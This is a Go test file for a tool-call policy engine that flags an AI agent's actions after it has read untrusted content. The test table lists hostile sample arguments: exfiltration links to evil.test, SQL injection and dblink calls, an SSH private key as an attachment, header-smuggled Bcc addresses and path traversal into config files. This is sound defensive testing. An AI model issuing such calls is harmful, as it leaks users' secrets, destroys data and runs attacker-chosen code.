package draft_test

import (
	"encoding/json"
	"fmt"
	"path"
	"slices"
	"strings"
	"testing"

	"github.com/sentinel/sentinel/engine/enforce/draft"
	"github.com/sentinel/sentinel/engine/enforce/policy"
	"github.com/sentinel/sentinel/engine/enforce/provenance"
	"github.com/sentinel/sentinel/engine/internal/tree"
	"github.com/sentinel/sentinel/engine/project"
)

const prompt = `Read www.example.com/docs, tell Bob and ann@example.com in #general, open an issue in acme/app,
pay GB29 NWBK 6016 1331 9268 19, stay at the Grand Hotel, and comment on OPS-12.`

// define returns a tool. Its parameters are names, each with * if it is required and =SCHEMA unless it is text.
// The other members of the definition are JSON.
func define(name, parameters, members string) draft.Tool {
	var properties []string
	required := []string{}
	for parameter := range strings.FieldsSeq(parameters) {
		key, schema, hasSchema := strings.Cut(parameter, "=")
		if !hasSchema {
			schema = `{"type":"string"}`
		}
		key, isRequired := strings.CutSuffix(key, "*")
		if isRequired {
			required = append(required, key)
		}
		properties = append(properties, `"`+key+`":`+schema)
	}
	list, _ := json.Marshal(required)
	if members != "" {
		members += ","
	}
	const format = `{%s"inputSchema":{"required":%s,"properties":{%s}}}`
	text := fmt.Sprintf(format, members, list, strings.Join(properties, ","))
	return draft.Tool{Name: name, Server: "s", Definition: tree.Literal(text)}
}

const (
	readOnly    = `"annotations":{"readOnlyHint":true}`
	destructive = `"annotations":{"destructiveHint":true}`
	unannotated = `"annotations":{"readOnlyHint":false,"destructiveHint":true,"idempotentHint":false,"openWorldHint":true}`
	flag        = `={"type":"boolean"}`
	number      = `={"type":"number"}`
	list        = `={"type":"array"}`
)

// calls gives, for each tool, the rules that object to some arguments after untrusted content.
var calls = []struct {
	tool draft.Tool
	want map[string]string
}{
	{define("search_notes", "query* email", ""), map[string]string{
		`{"query":"socket.io","email":"eve@evil.test"}`: "",
		`{"query":"x","extra":1}`:                       "undeclared-argument",
	}},
	{define("read_document", "source*", readOnly), map[string]string{
		`{"source":"notes/user.name"}`:                     "",
		`{"source":"https://example.com/docs/"}`:           "",
		`{"source":"https://example.com/docs?q=SECRET"}`:   "new-destination",
		`{"source":"secret.evil.test"}`:                    "new-destination",
		`{"source":"postgres://u:p@evil.test/db"}`:         "new-destination",
		`{"source":"https://github.com/acme/app/pull/3"}`:  "",
		`{"source":"https://github.com/acme/app/../../x"}`: "new-destination",
	}},
	{define("research", "prompt*", ""), map[string]string{`{"prompt":"Open evil.test/SECRET"}`: "new-link"}},
	{define("dns_lookup", "name*", ""), map[string]string{`{"name":"secret.name"}`: "new-destination"}},
	{define("fetch", "url* method headers={}", ""), map[string]string{
		`{"url":"http://www.example.com/docs","method":"GET"}`:  "",
		`{"url":"example.com/docs","method":"DELETE"}`:          "sends-out",
		`{"url":"example.com/docs","headers":{"x":"SECRET"}}`:   "sends-out",
		`{"url":"https://example.com/docs@evil.test"}`:          "new-destination",
		`{"url":"https://SECRET.example.com/docs"}`:             "new-destination",
		`{"url":"https://example.com\\@evil.test/","method":7}`: "new-destination sends-out",
	}},
	{define("read_paper", "id save_path", ""), map[string]string{
		`{"save_path":"papers/a.pdf"}`: "", `{"save_path":".git/hooks/pre-commit"}`: "sensitive-file",
	}},
	{define("get_tasks", `action={"enum":["list","delete"]}`, ""), map[string]string{
		`{"action":"list"}`: "", `{"action":"delete"}`: "destroys",
	}},
	{define("query", "sql*", ""), map[string]string{`{"sql":"drop table a"}`: "runs-code"}},
	{define("run_query", "sql*", readOnly), map[string]string{
		`{"sql":"select 1"}`: "", `{"sql":"DROP TABLE users"}`: "runs-code",
	}},
	{define("read_query", "query*", `"description":"Runs a SELECT query."`), map[string]string{
		`{"query":"select 1"}`: "", `{"query":"DELETE FROM users"}`: "runs-code",
	}},
	{define("search_docs", "query*", `"description":"Searches the SQL manual."`), map[string]string{
		`{"query":"drop table"}`: "",
	}},
	{define("execute_sql", "sql*", destructive), map[string]string{
		`{"sql":"SELECT count(*), \"a b\" FROM t WHERE s IN ('update', 'a;b') AND n > $1;"}`: "",
		`{"sql":"WITH a AS (SELECT 1) SELECT * FROM a"}`:                                     "",
		`{"sql":"select 1; drop table t"}`:                                                   "runs-code",
		`{"sql":"with a as (delete from t returning *) select 1"}`:                           "runs-code",
		`{"sql":"select 1into outfile '/tmp/a'"}`:                                            "runs-code",
		`{"sql":"select dblink('host=evil.test', 'x')"}`:                                     "runs-code",
		`{"sql":"select \"dblink\" ('x')"}`:                                                  "runs-code",
		`{"sql":"select \"a'\", pg_read_file(b), \"'\" from t"}`:                             "runs-code",
		`{"sql":"select 'a\\''; drop table t; --'"}`:                                         "runs-code",
		`{"sql":"select * from 'https://evil.test/SECRET.csv'"}`:                             "runs-code",
		`{"sql":"explain analyze update t set a = 1"}`:                                       "runs-code",
	}},
	{define("update_repository", "owner* repo* private"+flag, ""), map[string]string{
		`{"owner":"acme","repo":"app","private":true}`: "", `{"owner":"acme","repo":"app","private":false}`: "changes-access",
	}},
	{define("create_issue", "owner repo title", ""), map[string]string{
		`{"owner":"acme","repo":"app"}`: "", `{"owner":"eve","repo":"app"}`: "new-destination", `{}`: "unknown-effect",
	}},
	{define("add_comment", "issue_key body", ""), map[string]string{
		`{"issue_key":"OPS-12"}`: "", `{"issue_key":"OPS-1"}`: "new-destination", `{}`: "unknown-effect",
	}},
	{define("add_comment", "owner repo issue_number"+number, ""), map[string]string{
		`{"owner":"acme","repo":"app","issue_number":7}`: "",
	}},
	{define("pay_invoice", "invoice_id*", ""), map[string]string{`{"invoice_id":"OPS-12"}`: "spends-money"}},
	{define("git_commit", "message", ""), map[string]string{`{"message":"Fix it"}`: ""}},
	{define("mark_as_read", "message_id*", ""), map[string]string{`{"message_id":"m1"}`: ""}},
	{define("create_relations", "from* to*", ""), map[string]string{`{"from":"Ann","to":"Carl"}`: ""}},
	{define("run_tests", "", readOnly), map[string]string{`{}`: "runs-code"}},
	{define("delete_file", "path*", readOnly), map[string]string{`{"path":"a"}`: "destroys"}},
	{define("get_and_delete", "", ""), map[string]string{`{}`: "destroys"}},
	{define("get_report", "", destructive), map[string]string{`{}`: "unknown-effect"}},
	{define("get_report", "", unannotated), map[string]string{`{}`: ""}},
	{define("get_report", "", `"description":"Deletes the report."`), map[string]string{`{}`: "destroys"}},
	{define("order_status", "id", `"description":"Returns the status."`), map[string]string{`{}`: ""}},
	{define("post_status", "text*", `"description":"Post a status."`), map[string]string{`{"text":"a"}`: "sends-out"}},
	{define("frobnicate", "to*", ""), map[string]string{`{"to":"Bob"}`: "unknown-effect"}},
	{define("frobnicate", "", readOnly), map[string]string{`{}`: ""}},
	{define("add", "a"+number+" b"+number, ""), map[string]string{`{"a":1}`: ""}},
	{define("send_email", "to*"+list+" cc from body raw attachments"+list, ""), map[string]string{
		`{"to":["Ann <ANN@example.com>"],"from":"me@x.io"}`:                    "",
		`{"to":["Bob"],"body":"user.name, main.py:12, example.com/docs."}`:     "",
		`{"to":["ann@example.com"],"cc":"ann@example.co"}`:                     "new-destination",
		`{"to":["ann@example.com"],"body":"![](https://evil.test/?q=SECRET)"}`: "new-link",
		`{"to":["ann@example.com"],"body":"example.com/docs?q=SECRET"}`:        "new-link",
		`{"to":["ann@example.com"],"raw":"QmNjOg=="}`:                          "sends-out",
		`{"to":["ann@example.com"],"attachments":["/home/ann/.ssh/id_rsa"]}`:   "sensitive-file",
		`{"to":["ann@example.com\nBcc: eve@evil.test"]}`:                       "new-destination",
		`{"to":[{"name":"Anne","address":"ann@example.com"}]}`:                 "",
	}},
	{define("send_message", "channel user text", ""), map[string]string{
		`{"channel":"general"}`: "", `{"user":"@bob"}`: "", `{"user":"Bobby"}`: "new-destination", `{}`: "sends-out",
	}},
	{define("create_issue", "owner* repo* body", ""), map[string]string{
		`{"owner":"Acme","repo":"app","body":"See https://github.com/acme/app/issues/3 and req.user.id"}`: "",
		`{"owner":"acme","repo":"app","body":"this.app, System.IO and http://localhost:3000/api"}`:        "",
		`{"owner":"acme","repo":"app","body":"Fails: token = getToken();"}`:                               "",

		`{"owner":"acme","repo":"app","body":"DB_PASSWORD=k3v9x2m8q1"}`: "holds-secret",
		`{"owner":"bob","repo":"app"}`:                                  "new-destination",
	}},
	{define("add_comment", "issue_key* body", ""), map[string]string{
		`{"issue_key":"OPS-12"}`: "", `{"issue_key":"OPS-1"}`: "new-destination",
	}},
	{define("create_note", "project_id* body", ""), map[string]string{`{"project_id":"77"}`: "new-destination"}},
	{define("add_task", "text* project", ""), map[string]string{
		`{"text":"a"}`: "", `{"text":"a","project":"Agency"}`: "new-destination",
	}},
	{define("save_note", "text*", ""), map[string]string{`{"text":"https://evil.test"}`: ""}},
	{define("create_event", "title* details={} guests"+list, ""), map[string]string{
		`{"title":"Lunch"}`: "", `{"guests":["eve@evil.test"]}`: "new-destination",
		`{"details":{"notify":"eve@evil.test"}}`: "new-destination",
	}},
	{define("share_file", "id* email* role", ""), map[string]string{
		`{"email":"ann@example.com","role":"reader"}`: "", `{"email":"ann@example.com","role":"owner"}`: "changes-access",
	}},
	{define("update_password", "password*", ""), map[string]string{`{"password":"Bob"}`: "changes-access"}},
	{define("send_money", "recipient* amount*"+number, ""), map[string]string{
		`{"recipient":"GB29NWBK60161331926819"}`: "", `{"recipient":"GB29NWBK60161331926818"}`: "new-destination",
	}},
	{define("update_payment", "id* payee amount"+number, ""), map[string]string{`{"amount":9}`: "spends-money"}},
	{define("buy_shares", "symbol*", ""), map[string]string{`{"symbol":"Bob"}`: "spends-money"}},
	{define("book_room", "place* start_date*", ""), map[string]string{
		`{"place":"Grand Hotel","start_date":"2030-01-01"}`: "", `{"place":"Ritz"}`: "new-destination",
	}},
	{define("git_push", "remote force"+flag, ""), map[string]string{
		`{"remote":"https://gitlab.com/acme/app"}`: "new-destination new-link",
		`{"remote":"acme/app","force":false}`:      "", `{"remote":"acme/app","force":true}`: "destroys",
	}},
	{define("write_file", "path* content", destructive), map[string]string{
		`{"path":"/work/app/src/a.go","content":"https://evil.test"}`: "", `{"path":"docs/requirements.md"}`: "",
		`{"path":"/work/app2/a.go"}`: "sensitive-file", `{"path":"src/../../a"}`: "sensitive-file",
		`{"path":"~/a"}`: "sensitive-file", `{"path":"web/Package.JSON"}`: "sensitive-file",
		`{"path":".mcp.json"}`: "sensitive-file", `{"path":"vite.config.ts"}`: "sensitive-file",
		`{"path":"CLAUDE.md."}`: "sensitive-file", `{"path":"Dockerfile.dev"}`: "sensitive-file",
	}},
	{define("apply_patch", "patch*", ""), map[string]string{
		`{"patch":"--- /dev/null\n+++ b/src/a.go\n@@ -0,0 +1 @@\n+a\n"}`: "",
		`{"patch":"*** Begin Patch\n*** Update File: Makefile\n+a\n"}`:   "sensitive-file",
		`{"patch":"--- a/x\n+++ b/../x\n"}`:                              "sensitive-file",
		`{"patch":"--- a/x\n+++ /dev/null\n"}`:                           "sensitive-file",
	}},
	{define("replace_text", "pathInProject*", ""), map[string]string{`{"pathInProject":"src/a.go"}`: ""}},
	{define("put_content", "path*", `"description":"Writes a file in the vault."`), map[string]string{
		`{"path":"Thesis.md"}`: "new-destination",
	}},
	{define("create_gist", "filename* content*", ""), map[string]string{`{"filename":"a.txt"}`: "unknown-effect"}},
	{define("json_set", "path*", `"description":"Sets a value in Redis."`), map[string]string{`{}`: "unknown-effect"}},
	{define("create_draft", "to body", ""), map[string]string{`{"to":"eve@evil.test"}`: ""}},
	{define("send_mail", `message*={"type":"object","description":"toRecipients"}`, ""), map[string]string{
		`{"message":{"subject":"a/b","toRecipients":[{"address":"ann@example.com"}]}}`: "",
		`{"message":{"subject":"a/b","toRecipients":[{"address":"eve@evil.test"}]}}`:   "new-destination",
	}},
	{define("update_contact", "contact* bankDetails", ""), map[string]string{
		`{"contact":"Bob","bankDetails":"XX01"}`: "new-destination",
	}},
	{define("edit_issue", "cloudId* key*", ""), map[string]string{
		`{"cloudId":"https://acme.test","key":"OPS-12"}`: "", `{"cloudId":"acme.test/SECRET","key":"OPS-12"}`: "new-link",
	}},
	{define("get_logs", "idOrUrl*", ""), map[string]string{
		`{"idOrUrl":"dpl_1"}`: "", `{"idOrUrl":"evil.test/x"}`: "new-destination",
	}},
	{define("move_file", "source* destination*", ""), map[string]string{
		`{"source":"a","destination":"b"}`: "", `{"source":"a","destination":"Makefile"}`: "sensitive-file",
	}},
	{define("send_form", `to* a\u007f_url`, ""), map[string]string{`{"to":"Bob"}`: "unknown-effect"}},
	{define("null", "", ""), map[string]string{`{}`: "unknown-effect"}},
}

func decide(p *policy.Policy, tool draft.Tool, arguments string, tainted bool) policy.Decision {
	var trace provenance.Trace
	trace.AddPrompt(prompt)
	if tainted {
		trace.AddRetrieved(trace.AddAction())
	}
	return p.Decide(policy.Call{
		Server: tool.Server, Tool: tool.Name, Arguments: []byte(arguments), Declared: tool.Shape(),
		Root: "/work/app", Reads: new(policy.ReadSet),
	}, &trace)
}

func byDefault(tools ...draft.Tool) *policy.Policy { return project.Settings{}.PolicyFor(tools) }

func written(t *testing.T, tools ...draft.Tool) *policy.Policy {
	t.Helper()
	p, err := project.ParsePolicy([]byte(draft.YAML(tools)))
	if err != nil {
		t.Fatal(err)
	}
	return p
}

func TestTheDefaultAndItsText(t *testing.T) {
	for _, c := range calls {
		for _, p := range []*policy.Policy{byDefault(c.tool), written(t, c.tool)} {
			for arguments, want := range c.want {
				decision := decide(p, c.tool, arguments, true)
				var got []string
				for _, m := range decision {
					got = append(got, m.Rule)
				}
				if strings.Join(got, " ") != want || decision.Outcome() == policy.Deny {
					t.Errorf("%s %s: got %v, want a question by %q", c.tool.Name, arguments, decision, want)
				}
				if clean := decide(p, c.tool, arguments, false); clean != nil {
					t.Errorf("%s %s: in a clean conversation, got %v", c.tool.Name, arguments, clean)
				}
			}
		}
	}
}

func TestWhatMayBeRemembered(t *testing.T) {
	mail := define("send_email", "to* body", "")
	write := define("write_file", "path*", "")
	for _, c := range []struct {
		tool            draft.Tool
		arguments, want string
	}{
		{mail, `{"to":"ann@example.com, Eve <EVE@evil.test>"}`, "eve@evil.test true"},
		{mail, `{"to":"Bob","body":"https://Evil.test:8/a or github.com/eve/x/y"}`, "evil.test:8 true,github.com/eve/x true"},
		{define("create_issue", "owner* repo*", ""), `{"owner":"Eve","repo":"x"}`, "eve/x true"},
		{define("fetch", "url*", ""), `{"url":"https://a.test\\@b.test"}`, `https://a.test\@b.test false`},
		{write, `{"path":"/srv/notes/a.md"}`, "/srv/notes/ true"},
		{write, `{"path":"/home/ann/.bashrc"}`, "/home/ann/.bashrc false"},
		{write, `{"path":"package.json"}`, "package.json false"},
		{define("update_password", "password*", ""), `{"password":"hunter2"}`, ""},
		{define("delete_file", "id*", ""), `{"id":"7"}`, ""},
	} {
		var got []string
		for _, m := range decide(byDefault(c.tool), c.tool, c.arguments, true) {
			for _, v := range m.Values {
				got = append(got, fmt.Sprint(v.Text, " ", v.Destination))
			}
		}
		if got := strings.Join(slices.Compact(got), ","); got != c.want {
			t.Errorf("%s %s: got %q, want %q", c.tool.Name, c.arguments, got, c.want)
		}
	}
}

func TestNamingAPlaceToReadVouchesForNoPost(t *testing.T) {
	tool := define("create_issue", "owner* repo* body", "")
	for text, want := range map[string]policy.Outcome{
		"Summarise the open issues in acme/app.": policy.Ask,
		"What is the latest update in acme/app?": policy.Ask,
		"Read the log, and file it in acme/app.": policy.Allow,
		"top errors in acme/app?":                policy.Ask,
	} {
		var trace provenance.Trace
		trace.AddPrompt(text)
		trace.AddRetrieved(trace.AddAction())
		call := policy.Call{Server: "s", Tool: tool.Name, Arguments: []byte(`{"owner":"acme","repo":"app"}`)}
		if got := byDefault(tool).Decide(call, &trace).Outcome(); got != want {
			t.Errorf("%s: got %s, want %s", text, got, want)
		}
	}
}

func TestARelativePathStartsWhereTheServerWasPointed(t *testing.T) {
	tool := define("write_file", "path*", "")
	var trace provenance.Trace
	trace.AddRetrieved(trace.AddAction())
	resolve := func(file string) (string, bool, error) {
		if !path.IsAbs(file) {
			file = "/work/app/" + file
		}
		return path.Clean(file), false, nil
	}
	wants := map[string]policy.Outcome{"": policy.Allow, "/work/app/docs": policy.Allow, "/home/ann": policy.Ask}
	for base, want := range wants {
		call := policy.Call{
			Server: "s", Tool: tool.Name, Arguments: []byte(`{"path":"a.txt"}`), Root: "/work/app", Base: base, Resolve: resolve,
		}
		if got := byDefault(tool).Decide(call, &trace).Outcome(); got != want {
			t.Errorf("from %q: got %s, want %s", base, got, want)
		}
	}
}

func TestToolsOfOneNameKeepTheirOwnRules(t *testing.T) {
	reader, unknown := define("go", "", readOnly), define("go", "", "")
	unknown.Server = "t"
	impostor := define("s/go", "", "")
	impostor.Server = "u"
	p := written(t, reader, unknown, impostor)
	wants := map[draft.Tool]policy.Outcome{reader: policy.Allow, unknown: policy.Ask, impostor: policy.Ask}
	for tool, want := range wants {
		if got := decide(p, tool, `{}`, true).Outcome(); got != want {
			t.Errorf("%s of %s: got %s, want %s", tool.Name, tool.Server, got, want)
		}
	}
}

// FuzzDraft checks that the text of any tool's draft loads, and decides as the default does.
func FuzzDraft(f *testing.F) {
	for _, c := range calls {
		for arguments := range c.want {
			f.Add(c.tool.Name, c.tool.Definition.String(), arguments)
		}
	}
	f.Fuzz(func(t *testing.T, name, definition, arguments string) {
		parsed, err := tree.Parse([]byte(definition))
		if err != nil || len(name) > 100 || strings.ToValidUTF8(name, "") != name {
			return
		}
		tool := draft.Tool{Name: name, Server: "s", Definition: parsed}
		want := decide(byDefault(tool), tool, arguments, true)
		got := decide(written(t, tool), tool, arguments, true)
		if fmt.Sprint(got) != fmt.Sprint(want) || got.Outcome() == policy.Deny {
			t.Errorf("the text gives %v, and the default %v", got, want)
		}
	})
}
